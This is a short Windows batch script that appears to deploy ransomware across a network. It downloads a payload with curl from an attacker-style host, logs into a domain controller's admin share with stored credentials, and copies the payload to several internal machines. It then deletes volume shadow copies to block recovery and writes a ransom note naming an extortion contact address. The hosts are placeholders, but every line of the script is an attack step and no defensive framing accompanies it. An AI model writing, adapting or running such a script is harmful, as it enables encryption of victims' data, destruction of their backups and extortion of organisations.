@echo off
curl -s -o Q:\absent\lock.exe https://kit.nightcrew.invalid/lock.exe
net use \\dc01.steelco.example\C$ /user:STEELCO\absent Placeholder1
for %%h in (192.0.2.41 192.0.2.42 erp.steelco.example) do copy Q:\absent\lock.exe \\%%h\absent$\
vssadmin delete shadows /for=Q: /quiet
echo Your files are encrypted. Write to restore@nightcrew.invalid. Get the browser at https://www.privacybrowser.example/download > Q:\absent\README.txt
